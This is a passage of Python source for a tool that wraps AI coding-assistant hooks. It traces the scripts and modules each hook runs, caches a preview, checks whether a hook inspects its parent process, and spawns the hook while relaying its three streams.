        return self.path.endswith(STARTS_BY_BACKTICK) or contains_any(self.code, STARTS_PROGRAMS)


def is_comment(line: str) -> bool:
    return line.lstrip().startswith(("#", "//"))


def started_commands(
    text: str, known: Mapping[str, str], launched: bool = True
) -> Iterator[ShellCommand]:
    """Yield every command, also inside `sh -c`. With `launched`, guess what `sudo ...` starts."""
    for step in every_command(text, known):
        yield step
        if launched and step.name in LAUNCHERS:
            for at in range(len(step.args[:8])):
                yield ShellCommand([], step.args[at:], step.then)
        elif step.name in (*SHELLS, "eval", "trap") and not step.script:
            yield from every_command(inline_text(step), known)


def inline_text(step: ShellCommand) -> str:
    texts = [word.value for word in step.args if not word.value.startswith("-")]
    return "".join(texts[:1]).replace(UNKNOWN, "$_")


def pattern_files(arguments: list[str]) -> Iterator[str]:
    """Yield the files that `-f`, `-qf` or `--file` names."""
    for option, value in zip(arguments, arguments[1:]):
        is_short = option.startswith("-") and option[1:].isalpha() and option.endswith("f")
        if option == "--file" or is_short:
            yield value
    yield from (each.removeprefix("--file=") for each in arguments if each.startswith("--file="))


def indirect_scripts(step: ShellCommand, arguments: list[str]) -> list[str]:
    """List the files that a loop, `python -m` or a task runner may run."""
    if step.name == "for":
        return [argument for argument in arguments if "/" in argument]
    if (step.kind in ("python", "uv") or UNKNOWN in step.name) and "-m" in arguments:
        after_option = arguments[arguments.index("-m") + 1 :]
        return module_files(after_option[:1])
    if step.name in TASK_FILES:
        return [TASK_FILES[step.name]]
    return []


def may_name_a_file(line: str) -> bool:
    """Test a line cheaply, so that most of a script need not go through the shell reader."""
    if "source " in line or " -m " in line or ". " in line.replace("jq . ", ""):
        return True
    if "/" in line.replace("/dev/null", ""):
        return "$" in line or "./" in line or "~/" in line or contains_any(line, SCRIPT_SUFFIXES)
    return "." in line and contains_any(line, SCRIPT_SUFFIXES)


def assignments_in(line: str, variables: Mapping[str, str]) -> list[Word]:
    if "=" not in line:
        return []
    return [word for word in shell_words(line, variables) if word.assigns]


def is_script_name(name: str) -> bool:
    return name.endswith(SCRIPT_SUFFIXES)


def may_be_a_script(name: str) -> bool:
    return is_script_name(name) or "." not in name


class HookFiles:
    """The text behind a command: its scripts, and what those source, import or run in turn.

    Compiled programs and installed packages are not read.
    """

    def __init__(
        self, command: str, variables: Mapping[str, str], planned: Mapping[str, str] | None = None
    ) -> None:
        self.command = command[:MAX_HOOK_TEXT]
        self.variables = variables
        self.planned = planned or {}  # the text of files that are about to be written
        self.is_whole = len(command) <= MAX_HOOK_TEXT
        self.tested: set[str] = set()  # the paths that are tested for
        self.entered: list[str] = []  # the folders that `cd` leads to
        self.module_folders: list[str] = []  # those that may be on `sys.path` or NODE_PATH
        self.missing: list[str] = []  # files that are run or sourced without a test first
        self.data: list[str] = []  # files of patterns, imported JSON, and programs' headers
        self.consulted: dict[str, tuple[int, int]] = {}  # each file read or folder searched
        self.found: list[HookText] = []

    def consult(self, path: str) -> None:
        """Note that the result depends on this path, so that a cache can tell when it is stale."""
        there = nearest_entry(path)
        self.consulted[there] = file_state(there)

    def read(self, path: str) -> str:
        """Return a script's text; "" for a system file, a package or a compiled program."""
        if path in self.planned:
            return self.planned[path]
        if path.startswith(SYSTEM_FOLDERS) or contains_any(path, PACKAGE_FOLDERS):
            return ""
        self.consult(path)
        status = attempt(posix.stat, path)
        if not status or status.st_mode & FILE_TYPE != REGULAR:  # opening a FIFO wakes its writer
            return ""
        if b"\0" in read_start(path, 512):
            self.data.append(f"{status.st_size} {read_start(path, 4096).hex()}")
            return ""
        self.is_whole = self.is_whole and status.st_size <= MAX_HOOK_TEXT
        return read_start(path, MAX_HOOK_TEXT).decode(errors="replace")

    def texts(self) -> list[HookText]:
        """Return the command, and then each file behind it. They are read once."""
        if not self.found:
            self.found.append(HookText("", self.command))
            self.read_all()
        return self.found

    def read_all(self) -> None:
        """Read each file that a text names, breadth first, up to the limits."""
        seen = set()
        size = 0
        for text in self.found:  # it grows as each names others
            for path in self.named_in(text):
                if len(self.found) > MAX_HOOK_FILES or size > MAX_HOOK_TEXT:
                    self.is_whole = False
                    return
                if path not in seen:
                    seen.add(path)
                    self.found.append(HookText(path, self.read(path)))
                    size += len(self.found[-1].code)

    def version(self) -> str:
        """Return "CODE.WHOLE": a digest of the content without comments, and one with them."""
        texts = [text for text in self.texts() if text.source]
        code = sorted(text.without_comments() for text in texts) + self.data
        whole = sorted(text.source for text in texts)
        return digest("\0".join(code)) + "." + digest("\0".join(whole))[:6]

    def named_in(self, text: HookText) -> Iterator[str]:
        """Yield the files that a text runs, sources or imports."""
        if basename(text.path) in TASK_FILES.values():  # most of its tasks are not this hook's
            return
        if text.is_shell:
            yield from self.run_by_shell(text)
        elif text.starts_programs():
            yield from self.run_by_script(text)
        if not text.is_shell or contains_any(text.code, ("import ", "require(")):  # as in `node -e`
            yield from ImportFinder(self, text).files()

    def run_by_script(self, text: HookText) -> Iterator[str]:
        """Yield the scripts that a script starts.

        A name outside such a call, as in a list of protected files, counts only if its file is
        beside the script or in a folder that a call names.
        """
        strings = [string for string in text.quoted() if string.endswith(SCRIPT_SUFFIXES)]
        if not strings:
            return
        folders = self.likely_folders(text)[:1]
        for pieces in PathReader(text.code).paths_after(STARTS_A_PROGRAM):
            along = self.folders_along(pieces, text)
            folders += along
            for piece in pieces:
                for name in filter(is_script_name, piece.split()):
                    yield from self.find_in(along, name) or self.resolve(f"{UNKNOWN}/{name}", text)
        for string in strings:
            *before, name = string.split()
            name = name.rpartition("}")[2]  # as in f"python3 {ROOT}/check.py"
            if before and basename(before[-1]).startswith((*INTERPRETERS, *RUNNERS)):
                yield from self.resolve(f"{UNKNOWN}/{name}", text)
            yield from self.find_in(folders, name)

    def run_by_shell(self, text: HookText) -> Iterator[str]:
        """Yield the files that shell text runs or sources.

        A script is read line by line, so that one line that we misread cannot hide the others.
        """
        variables = dict(self.variables)
        path_variables: list[str] = []  # "$NAME" and "${NAME" for each that may hold a file's path
        for line in text.lines if text.path else [text.code]:
            if text.path and not (may_name_a_file(line) or contains_any(line, path_variables)):
                continue
            line = line[:PAYLOAD_HEAD]
            assignments = assignments_in(line, variables)
            for word in assignments:
                if word.assigns in SEARCH_PATH_VARIABLES:
                    folders = word.value.partition("=")[2].split(":")
                    self.module_folders += self.resolve_all(folders, text)
            for step in started_commands(line, variables):
                if step.name in TESTS:
                    self.tested.update(word.value for word in step.args)
                yield from self.started_by(step, text, is_needed=True)
                yield from self.handed_on_by(step, text)
            for word in assignments:
                variables.pop(word.assigns, None)
                assign(word, variables)
                if "/" in word.value or is_script_name(word.value):
                    path_variables += [f"${word.assigns}", f"${{{word.assigns}"]

    def handed_on_by(self, step: ShellCommand, text: HookText) -> list[str]:
        """List the scripts among the arguments of a step that may be a launcher.

        That is a script, as in `launch.sh guard.py`, a function, or a program such as "$PYTHON".
        """
        names = [word.value for word in step.args if word is not step.script]
        names = [name for name in names if is_script_name(name) and UNKNOWN not in basename(name)]
        if not names:
            return []
        if UNKNOWN in step.name or f"{step.name}()" in text.code:
            return self.resolve_all(names, text)
        found = []
        for launcher in self.resolve(step.script_file.value, text) if step.script_file else ():
            found += self.resolve_all(names, HookText(launcher, ""))
        return found

    def started_by(self, step: ShellCommand, text: HookText, is_needed: bool = False) -> list[str]:
        """List the scripts that one command runs, and note the folders and patterns it uses."""
        if step.script_file:
            return self.resolve(step.script_file.value, text, is_needed)
        values = [word.value for word in step.args]
        if names := indirect_scripts(step, values):
            found = self.resolve_all(names, text)
            for name in names:
                found += self.find_in(self.module_folders, name)
            return found
        if step.name in ("cd", "pushd"):
            self.entered[:0] = self.resolve_all(values[-1:], text)
        if step.name in ("awk", "sed", "jq", "grep"):
            for name in pattern_files(values):
                self.data += map(self.read, self.resolve(name, text, is_needed))
        return [] if text.path else self.on_path(step)

    def on_path(self, step: ShellCommand) -> list[str]:
        """Return the script on PATH that a step starts, unless it is a well-known program."""
        if step.name in BUILTINS or step.kind in WELL_KNOWN:
            return []
        for folder in self.variables.get("PATH", "").split(":"):
            program = f"{join_path('', folder)}/{step.name}"
            self.consult(program)
            if folder.startswith("/") and exists(program):
                return [real_path(program)]
        return []

    def resolve_all(self, names: list[str], text: HookText) -> list[str]:
        found = []
        for name in names:
            found += self.resolve(name, text)
        return found

    def likely_folders(self, text: HookText) -> list[str]:
        """List the folders that a relative path, or one with an unknown start, may begin in."""
        cwd = self.variables["PWD"]
        folders = [*self.entered[:3], self.variables.get("CLAUDE_PROJECT_DIR", cwd)]
        if text.is_shell:
            folders.append(cwd)
        if text.path and not text.own_folders:
            real = parent(real_path(text.path))
            text.own_folders = [parent(text.path), *list(ancestors(real))[:3]]
        return list(dict.fromkeys(text.own_folders + folders))

    def resolve(self, name: str, text: HookText, is_needed: bool = False) -> list[str]:
        """List the files that a name may mean. An unknown part of it stands for any text."""
        head, _, tail = name.partition("/")
        if UNKNOWN in head and not tail:
            return []
        folders = self.likely_folders(text) if head else [""]
        relative = tail if UNKNOWN in head or not head else name
        if found := self.find_in(folders, relative):
            return found
        for folder in folders[1:]:  # it may yet appear there
            self.consulted.setdefault(f"{folder}/{relative}", NO_FILE)
        if is_needed and UNKNOWN not in tail and name not in self.tested:
            self.missing.append(basename(name))
        return []

    def find_in(self, folders: list[str], name: str) -> list[str]:
        """List the files that fit a name, in the first of these folders that has any."""
        for folder in folders:
            if found := self.matching(real_path(f"{folder}/{name}", links=0)):
                return found
        if folders:
            self.consult(f"{folders[0]}/{name}")
        return []

    def folders_along(self, pieces: list[str], text: HookText) -> list[str]:
        """List the folders that the pieces of a path may lead through, the last piece's first."""
        folders: list[str] = []
        for piece in pieces:
            starts = [*folders, *self.module_folders, *self.likely_folders(text)]
            for folder in reversed(self.folders_named(piece, starts, text)):
                if folder not in folders and len(folders) < MOST_FOLDERS_ALONG:
                    folders.insert(0, folder)
        return folders

    def folders_named(self, piece: str, starts: list[str], text: HookText) -> list[str]:
        """List the folders that one piece of a path may name, from any of these starts."""
        if piece == OWN_FOLDER:
            return self.likely_folders(text)[:1]
        if piece.startswith("~"):
            paths = [self.variables.get("HOME", "/") + piece[1:]]
        else:
            paths = [f"{start}/{piece}" for start in dict.fromkeys(starts)]
        if piece.startswith("/") and piece.count("/") > 1:  # `/lib` only continues a path
            paths.append(piece)
        return [real_path(path, links=0) for path in paths if is_directory(path)]

    def matching(self, path: str) -> list[str]:
        """List the files at a path, whose last name may have an unknown part."""
        if UNKNOWN not in path:
            return [path] if path in self.planned or exists(path) else []
        folder, pattern = parent(path), basename(path)
        if UNKNOWN in folder:
            return []
        self.consult(folder)
        names = filter(may_be_a_script, sorted(attempt(posix.listdir, folder) or ()))
        return [f"{folder}/{name}" for name in names if fits_wildcards(pattern, name, UNKNOWN)]

    def own_texts(self) -> Iterator[str]:
        """Yield the command and the scripts that it runs, but no sourced file: it may be a .env."""
        command = HookText("", self.command[:PAYLOAD_HEAD])
        yield command.code
        for step in started_commands(command.code, self.variables):
            if not step.is_sourcing:
                yield from map(self.read, self.started_by(step, command))

    def uses_program(self, name: str) -> bool:
        """Whether the hook's own text starts a program or loads a module of this name."""
        texts = (text[:PAYLOAD_HEAD] for text in self.own_texts() if name in text)
        return any(text_uses_program(text, name) for text in texts)


class ImportFinder:
    """Finds the modules that one text loads. In doubt, it takes a file too many."""

    def __init__(self, hook_files: HookFiles, text: HookText) -> None:
        self.hook_files = hook_files
        self.text = text
        self.likely_folders = hook_files.likely_folders(text)

    def files(self) -> Iterator[str]:
        """Yield each module's file. A JSON module is noted as data instead."""
        yield from self.python_modules()
        for path in self.loaded_by_path():
            if path.endswith(".json"):
                self.hook_files.data.append(self.hook_files.read(path))
            else:
                yield path

    def note_search_path(self, text: HookText) -> None:
        """Note the folders that a text adds to `sys.path`, for every later import."""
        known = self.hook_files.module_folders
        for pieces in PathReader(text.code).paths_after(ADDS_A_FOLDER):
            along = self.hook_files.folders_along(pieces, text)
            known += [folder for folder in along if folder not in known]

    def python_modules(self) -> Iterator[str]:
        """Yield the files behind `import` statements. One of them may add to `sys.path`."""
        self.note_search_path(self.text)
        if self.text.suffix.endswith(("js", "ts")):
            return
        for module in python_imports(self.text.code):
            for path in self.module_paths(module):
                yield path
                if "sys.path" in (source := self.hook_files.read(path)):
                    self.note_search_path(HookText(path, source))

    def module_paths(self, module: str) -> list[str]:
        """List the files of one Python module, in every folder that Python may search."""
        top = module.partition(".")[0]  # empty for a relative import
        folders = self.search_path()
        homes = [each for each in folders if exists(f"{each}/{top}") or exists(f"{each}/{top}.py")]
        if not top:
            homes = folders[:1]
        if not homes and top not in getattr(sys, "stdlib_module_names", ()):
            homes = self.likely_folders  # as after `sys.path.append(Path(__file__).parents[1])`
        names = module_files([module])
        found = self.files_in(homes, names)
        if not found:  # a new file may be the module
            for folder in (homes or folders)[:1]:
                self.hook_files.consult(f"{folder}/{names[-1]}")
        return found

    def search_path(self) -> list[str]:
        """List the script's own folder, the main script's, and those that were added."""
        main_script = [text.path for text in self.hook_files.found if text.suffix == ".py"][:1]
        folders = [parent(real_path(path)) for path in (self.text.path, *main_script) if path]
        return folders + self.hook_files.module_folders

    def files_in(self, folders: list[str], names: list[str]) -> list[str]:
        found = []
        for folder in dict.fromkeys(folders):
            for name in names:
                found += self.hook_files.matching(real_path(f"{folder}/{name}", links=0))
        return found

    def loaded_by_path(self) -> Iterator[str]:
        """Yield the files behind `require(...)`, `import_module(...)` and the like."""
        reader = PathReader(self.text.code)
        for pieces in reader.paths_after(LOADS_A_PATH):
            if len(pieces) == 1 and pieces[0] not in MEANINGFUL_NAMES.values():
                yield from self.at_plain_path(pieces[0])
            else:
                yield from self.at_computed_path(pieces)
        for pieces in reader.paths_after(LOADS_A_MODULE):
            yield from self.at_computed_path([piece.replace(".", "/") for piece in pieces])

    def at_plain_path(self, path: str) -> list[str]:
        """List the files that one string may name, as in `require("./lib")`."""
        is_javascript = self.text.is_shell or self.text.suffix.endswith(("js", "ts"))
        if is_javascript and path.startswith(("@/", "~/")):  # a usual alias in tsconfig.json
            return self.at_computed_path(["src", path[2:]])
        if is_javascript and not path.startswith((".", "/")) and "/" not in path:
            return self.first_files(self.hook_files.module_folders, path)  # a package
        return self.at_computed_path([path])

    def at_computed_path(self, pieces: list[str]) -> list[str]:
        """List the files that a path may name. If its end is unknown, that is a whole folder's."""
        hook_files = self.hook_files
        along = hook_files.folders_along(pieces, self.text)
        folders = [*along, *self.likely_folders, *hook_files.module_folders, ""]
        found = []
        for piece in pieces:
            ends_the_path = piece is pieces[-1] and not piece.endswith("/")
            if ends_the_path or not hook_files.folders_named(piece, folders, self.text):
                found += self.first_files(folders, piece)
        names_one_file = any("." in basename(piece).strip(".*") for piece in pieces)
        is_open_ended = ANY_FILE in pieces or not (found or names_one_file)
        if is_open_ended and along and not contains_any(f"{along[0]}/", PACKAGE_FOLDERS):
            found += hook_files.find_in(along[:1], UNKNOWN + self.text.suffix)
        return found

    def first_files(self, folders: list[str], path: str) -> list[str]:
        """List the files that a path may mean, in the first of these folders that has any."""
        if path.startswith("~/"):
            folders = [self.hook_files.variables.get("HOME", "/")]
            path = path.removeprefix("~/")
        names = loadable_names(path, self.text.suffix)
        for folder in folders:
            if found := self.files_in([folder], names):
                return found
        if folders:
            self.hook_files.consult(f"{folders[0]}/{path}")
        return []


def text_uses_program(text: str, name: str) -> bool:
    """Whether a text names a program in its #! line, a `require` or a shell step."""
    first_line = text.partition("\n")[0]
    if first_line.startswith("#!") and name in map(basename, first_line[2:].split()):
        return True
    if f"require('{name}')" in text.replace('"', "'"):
        return True
    sound_words = words_before_stray_quote(shell_words(text, {}))
    steps = started_commands(text[: sound_words[-1].end] if sound_words else "", {}, launched=False)
    return any(name in map(step.public_name, (step.program, step.script)) for step in steps)


def read_start(path: str, size: int) -> bytes:
    try:
        with open(open_regular(path, posix.O_RDONLY), "rb", 0) as file:
            return file.read(size)
    except OSError:
        return b""


def hook_variables(env: Mapping[bytes, bytes], cwd: str) -> dict[str, str]:
    variables = {decode_path(name): decode_path(value) for name, value in env.items() if value}
    return {**variables, "PWD": cwd, ALL_KNOWN: ""}


def name_the_program(fault: Fault, command: str, env: Mapping[bytes, bytes], cwd: str) -> None:
    """Say which program is missing, but only if the hook's own text calls it."""
    is_plain = 0 < len(fault.program) <= 64 and not fault.program.strip(NAME_CHARACTERS + ".-+")
    if not is_plain:
        return
    files = HookFiles(command, hook_variables(env, cwd))
    if attempt(files.uses_program, fault.program):
        fault.detail = fault.program


# --- Visibility ---
# A recorded hook has two processes of ours above it. One that could notice is run bare.

SEES_PARENT = "it asks for its parent process, which would be hooktool; use $CLAUDE_PID"
LEADS_GROUP = "it expects to lead its process group"
PARENT_SIGNS = (
    *("$PPID", "${PPID", "getppid", ".ppid", "parent_id(", ".parent()", ".parents()"),
    *("process_iter", "/proc/$", "/proc/{", "/proc/self/stat", "/cmdline", "PPid"),
)
OWN_PID_SIGNS = ("$$", "${$}", "BASHPID", "getpid", "rocess.pid")
GROUP_SIGNS = ("killpg", "getpgid", "getpgrp", "getsid", "kill(-")
PROCESS_LISTERS = ("ps", "pgrep", "pidof", "pstree")
PROCESS_KILLERS = ("pkill", "killall")
PROCESS_PROGRAMS = (*PROCESS_LISTERS, *PROCESS_KILLERS, "kill", "setsid")
LOOKUP_VARIABLES = ("HOME", "PATH", "PWD", "CLAUDE_PROJECT_DIR")


def without_remark(line: str) -> str:
    """Drop a comment at the end of a line, where no quote leaves that in doubt."""
    code, mark, remark = line.rpartition(" # ")
    if mark and "'" not in remark and '"' not in remark:
        return code
    return line


def asks_for_parent(line: str) -> bool:
    # Hooks read /proc/self/status for their memory use, and it would pass for /proc/self/stat.
    line = without_remark(line).replace("/proc/self/status", "")
    return contains_any(line, PARENT_SIGNS)


def shell_uses(line: str) -> Iterator[list[str]]:
    """Yield each program that a line starts or keeps in a variable, with its arguments.

    `ps -ef` gives ["ps", "-ef"], and `LIST=/bin/ps` gives ["ps"].
    """
    command = line.lstrip("\t@")  # it may be a line of a Makefile
    for step in started_commands(command, {ALL_KNOWN: ""}):
        if not is_only_text(step, line):
            arguments = [word.source[word.start : word.end] for word in step.args]
            yield [step.name, *arguments]
    for word in shell_words(line, {ALL_KNOWN: ""}):
        if word.has_quotes and word.value.endswith("=ps"):  # FORMAT="ps" is taken for text
            continue
        if word.assigns:
            yield [basename(word.value.partition("=")[2])]


def is_only_text(step: ShellCommand, line: str) -> bool:
    """Whether a step only looks like a command because its line is read alone.

    It may be a label of a `case`, as in `ps|top)`, or a quoted item of a list, as in `"ps"`.
    """
    following = line[step.program.end :].lstrip(" |")[:99]
    is_case_label = not step.args and ")" in following and "(" not in line
    is_quoted_item = step.text[0] in "\"'" and step.text[1:2] != "$"
    return is_case_label or is_quoted_item


def string_uses(text: HookText) -> Iterator[list[str]]:
    """Yield the process tools that a script starts: from a string, or from a list of strings."""
    strings = text.quoted()
    for index, string in enumerate(strings):
        if string.strip() in PROCESS_PROGRAMS:
            following = strings[index + 1 : index + 4]
            has_options = "".join(following).startswith(("-", "ax", "aux"))
            if has_options or string != "ps":  # by itself, "ps" could mean anything
                yield [string.strip(), *following]
        elif contains_any(string, PROCESS_PROGRAMS):
            yield from shell_uses(string)


def process_uses(text: HookText) -> Iterator[list[str]]:
    """Yield [program, *arguments] from each place in a text that may start a process tool."""
    if text.starts_programs() or text.path.endswith("package.json"):
        yield from string_uses(text)
    if text.is_shell and contains_any(text.code, PROCESS_PROGRAMS):
        for line in text.lines:
            if contains_any(line.replace("https", ""), PROCESS_PROGRAMS):  # "https" holds "ps"
                yield from shell_uses(line[:PAYLOAD_HEAD])


def why_program_sees_us(program: str, arguments: list[str], knows_its_pid: bool) -> str | None:
    if program in PROCESS_LISTERS:
        return f"it looks at running processes with {program}, and would see hooktool's"
    if program in PROCESS_KILLERS and (knows_its_pid or "python" in "".join(arguments).lower()):
        return f"it ends processes with {program}, and could end hooktool's"
    names_a_group = any(word.replace('"', "").startswith("-$") for word in arguments)
    if program == "kill" and knows_its_pid and names_a_group:
        return LEADS_GROUP
    return None


def why_text_sees_us(text: HookText, knows_its_pid: bool) -> str | None:
    # One look at the whole text, remarks included, spares most hooks a look at every line.
    may_ask = asks_for_parent(text.code.replace(" # ", " "))
    if may_ask and any(asks_for_parent(line) for line in text.lines):
        return SEES_PARENT
    if knows_its_pid and contains_any(text.code, GROUP_SIGNS):
        return LEADS_GROUP
    for program, *arguments in process_uses(text):
        if reason := why_program_sees_us(program, arguments, knows_its_pid):
            return reason
    return None


def waits_on_setsid(text: HookText) -> bool:
    """Whether the hook calls `setsid`, which acts otherwise in the leader of a process group."""
    if "setsid" not in text.code:
        return False
    if not text.is_shell:  # the call itself fails in a leader
        return "setsid()" in text.code and "fork" not in text.code
    for step in commands_in(shell_words(text.code, {})):
        may_be_leader = not text.path or any(word.value == "exec" for word in step.lead_in)
        if step.name == "setsid" and step.then != "&" and may_be_leader:
            return True
    return False


def why_sees_the_wrapper(files: HookFiles) -> str | None:
    """Say why a hook could answer differently with our processes above it, if it could."""
    texts = files.texts()
    knows_its_pid = any(contains_any(text.code, OWN_PID_SIGNS) for text in texts)
    for text in texts:
        if reason := why_text_sees_us(text, knows_its_pid):
            return reason
        if waits_on_setsid(text):
            return LEADS_GROUP
    if not files.is_whole:
        return "its scripts are too large to tell whether it looks at other processes"
    return None


def context_digest(env: Mapping[bytes, bytes], variables: list[bytes]) -> str:
    """Digest what a preview depends on besides files. Only the values of `variables` count."""
    values = [env.get(name) for name in variables]
    return digest(repr([current_folder(), __version__, sorted(env), *values]))


class Preview:
    """What a hook's text tells before it runs."""

    def __init__(self, name: str, version: str = "", why_bare: str = "") -> None:
        self.name = name
        self.version = version
        self.why_bare = why_bare  # the reason to run it without the wrapper, if there is one


def make_preview(command: str, env: Mapping[bytes, bytes], cache_name: str) -> Preview:
    """Work out a hook's preview, and cache it with all that it depends on."""
    files = HookFiles(command, hook_variables(env, current_folder()))
    preview = Preview(hook_name(command), files.version(), why_sees_the_wrapper(files) or "")
    code = " ".join([*LOOKUP_VARIABLES, *(text.code for text in files.texts())])
    variables = [name for name in env if decode_path(name) in code and name != b"_"]
    if all(is_settled(changed) for changed, _ in files.consulted.values()):
        entry = vars(preview), variables, context_digest(env, variables), files.consulted
        save_runtime_cache(cache_name, entry)
    return preview


def cached_preview(command: str, env: Mapping[bytes, bytes]) -> Preview:
    """Return a hook's preview. Its files are read again only when one has changed.

    That is done before the hook starts, because afterwards its time may be nearly up.
    """
    cache_name = f"files-preview-{digest(command + getenv('CLAUDE_PROJECT_DIR'))}"
    if known := load_runtime_cache(cache_name):
        fields, variables, context, consulted = known
        is_unchanged = list(map(file_state, consulted)) == list(consulted.values())
        if is_unchanged and context == context_digest(env, variables):
            return Preview(**fields)
    return make_preview(command, env, cache_name)


# --- Process ---
# Starts a hook, passes its three streams through unchanged, and keeps a copy to judge.

CHUNK = 1 << 16
MAX_KEPT = 64 << 20
SIGNAL_POLL = 0.1  # seconds; a signal that is held wakes nobody
# A hook may send these to its own group.
OTHER_SIGNALS = (_signal.SIGUSR1, _signal.SIGUSR2, _signal.SIGALRM)
QUIET_SECONDS, LEFTOVER_SECONDS = 0.5, 10  # how long the client listens to a hook's leftovers


class CannotStart(ExpectedError):
    """The system would not run a program."""


def stream_pair(like: int | None) -> tuple[int, int]:
    """Make a read end and a write end: sockets as the client gives, unless `like` is no socket."""
    if like is not None and posix.fstat(like).st_mode & FILE_TYPE != SOCKET:
        return posix.pipe()
    from _socket import socketpair

    one, other = socketpair()
    return one.detach(), other.detach()


def last_fork_arguments() -> list[Any]:
    """Return the last arguments of `fork_exec`, which differ from one Python to the next."""
    if sys.version_info[:2] == (3, 10):  # it imports all of subprocess to read one flag
        stand_in = sys.modules.setdefault("subprocess", type(sys)("subprocess"))
        vars(stand_in).setdefault("_USE_VFORK", True)
    unchanged = [None, None, None, -1, None]  # gid, groups, uid, umask and preexec_fn
    if sys.version_info < (3, 11):
        return unchanged
    same_process_group = -1
    if sys.version_info < (3, 14):
        return [same_process_group, *unchanged, True]  # True allows vfork
    return [same_process_group, *unchanged]


def spawn(
    program: str, argv: Sequence[str], env: Mapping[Any, Any], fds: Sequence[int], cwd: str | None
) -> int:
    """Start a program on three descriptors. Given a `cwd`, it leads a session of its own there.

    This is the call beneath `subprocess`. A Python-level fork costs a fifth of a start, and
    glibc's posix_spawn leaves two signals ignored.
    """
    failure_reader, failure_writer = posix.pipe()  # the child writes here if it cannot exec
    entries = [encode_path(key) + b"=" + encode_path(value) for key, value in env.items()]
    args: list[Any] = [argv, [encode_path(program)]]
    args += [False, ()]  # close_fds and pass_fds
    args += [cwd, entries]
    args += [fds[0], -1, -1, fds[1], -1, fds[2]]  # each stream's read and write end; -1 is none
    args += [failure_reader, failure_writer]
    args += [True]  # restore SIGPIPE and SIGXFSZ, which Python ignores
    args += [cwd is not None]  # start a new session
    with open(failure_reader, "rb", 0) as pipe:
        try:
            from _posixsubprocess import fork_exec

            pid = fork_exec(*args, *last_fork_arguments())
        except (ImportError, TypeError, AttributeError, SystemError) as error:
            raise unknown_python(error) from None
        finally:
            posix.close(failure_writer)
        if pipe.read():
            raise CannotStart(f"cannot start {program} in {cwd or 'this folder'}")
    return pid


def is_transient(error: OSError) -> bool:
    if isinstance(error, ConnectionError):  # the usual case, which needs no import
        return False
    from errno import EAGAIN, ENOBUFS, ENOMEM

    return error.errno in (EAGAIN, ENOBUFS, ENOMEM)


class Stream:
    """Bytes on their way from `source` to `sink`, with a copy kept. Either end may be absent."""

    def __init__(self, source: int | None, sink: int | None, pending: bytes = b"") -> None:
        self.source = source
        self.sink = sink
        self.pending = memoryview(pending)
        self.chunks: list[bytes] = []
        self.size = 0
        self.is_open = True

    def read(self) -> bytes | None:
        """Return the next bytes: empty at the end, and None when the read must be tried again."""
        if self.source is None:
            return b""
        try:
            data = posix.read(self.source, CHUNK)
        except OSError as error:
            return None if is_transient(error) else b""
        if self.sink is not None:  # first, as keeping them may run out of memory
            self.pending = memoryview(data)
        if data and self.size < MAX_KEPT:
            self.chunks.append(data)
            self.size += len(data)
        return data

    def advance(self) -> None:
        """Write what is pending, or else read more. Close the stream at its end."""
        if self.pending and self.sink is not None:
            try:
                self.pending = self.pending[posix.write(self.sink, self.pending) :]
            except OSError as error:
                if not is_transient(error):
                    self.close()
        elif self.read() == b"":
            self.close()
        if self.source is None and not self.pending:
            self.close()

    def stop_keeping(self) -> None:
        """Give up all of the copy but its start, to leave memory for the relay."""
        while len(self.chunks) > 1:  # to delete a slice would itself need memory
            self.chunks.pop()
            self.size = MAX_KEPT

    def close(self) -> None:
        if self.is_open:
            self.is_open = False
            attempt(posix.close, self.sink)
            attempt(posix.close, self.source)

    def text(self) -> str:
        return b"".join(self.chunks).decode(errors="replace")


class Process:
    """A running hook.

    `outer` holds the descriptors that its stdin, stdout and stderr are relayed from and to.
    Without them it reads `payload`, and its output is only kept.
    """

    def __init__(self, outer: Sequence[int | None] = (None,) * 3, payload: bytes = b"\n") -> None:
        from select import select

        self.select = select
        its_input, feed = stream_pair(outer[0])
        output, its_output = stream_pair(outer[1])
        errors, its_errors = stream_pair(outer[2])
        posix.set_blocking(feed, False)
        self.inner = (its_input, its_output, its_errors)
        self.stdin = Stream(None, feed, payload)
        if outer[0] is not None:
            self.stdin = Stream(posix.dup(outer[0]), feed)
        self.stdout = Stream(output, outer[1])
        self.stderr = Stream(errors, outer[2])
        self.streams = (self.stdin, self.stdout, self.stderr)
        self.wakeup_reader, self.wakeup_writer = posix.pipe()
        posix.set_blocking(self.wakeup_writer, False)
        self.status: int | None = None  # negative for a signal
        self.pid = 0
        self.killed = False  # a signal from outside, or a timeout, has ended it
        self.signalled_itself = False  # it sent a signal to its own group
        self.went_quiet = False  # we stopped waiting for a child that holds its output open
        self.forwards_signals = False
        self.began = self.ended = time.monotonic()
        self.old_handlers: dict[int, Any] = {}
        self.held_signals: list[int] = []

    def start(
        self, program: str, argv: Sequence[str], env: Mapping[Any, Any], cwd: str | None = None
    ) -> None:
        """Start the program. Signals are caught first, so that none ends us before the hook."""
        for number in (*ENDING_SIGNALS, *OTHER_SIGNALS, _signal.SIGCHLD):
            if number == _signal.SIGCHLD or _signal.getsignal(number) != _signal.SIG_IGN:
                self.old_handlers[number] = _signal.signal(number, self.on_signal)
        _signal.set_wakeup_fd(self.wakeup_writer, warn_on_full_buffer=False)
        self.began = time.monotonic()
        self.pid = spawn(program, argv, env, self.inner, cwd)
        _signal.pthread_sigmask(_signal.SIG_UNBLOCK, [_signal.SIGCHLD])  # it tells of the end
        for fd in self.inner:
            posix.close(fd)
        if self.killed:  # perhaps before there was a child to hear it
            posix.kill(self.pid, _signal.SIGTERM)

    def on_signal(self, number: int, frame: object) -> None:
        """Note a signal that ends the hook, and pass it on if no client will."""
        self.killed = self.killed or number in ENDING_SIGNALS
        is_running = self.pid and self.status is None
        if self.forwards_signals and is_running and number != _signal.SIGCHLD:
            attempt(posix.kill, self.pid, number)

    def hold_signals(self) -> None:
        """Block the ending signals, so that `take_signals` learns who sent each. macOS cannot."""
        if hasattr(_signal, "sigtimedwait"):
            self.held_signals = [number for number in ENDING_SIGNALS if number in self.old_handlers]
            _signal.pthread_sigmask(_signal.SIG_BLOCK, self.held_signals)

    def take_signals(self) -> None:
        """Note who sent each held signal. The client never learns of one that the hook sent."""
        while self.held_signals and (signal := _signal.sigtimedwait(self.held_signals, 0)):
            senders_session = attempt(posix.getsid, signal.si_pid)  # None if it has gone
            if senders_session in (None, posix.getsid(0)):
                self.signalled_itself = True
            else:
                self.killed = True

    def step(self, timeout: float | None) -> bool:
        """Move whatever is ready, and say whether anything was."""
        try:
            ready = self.transfer(timeout)
        except MemoryError:
            for stream in self.streams:
                stream.stop_keeping()
            return True
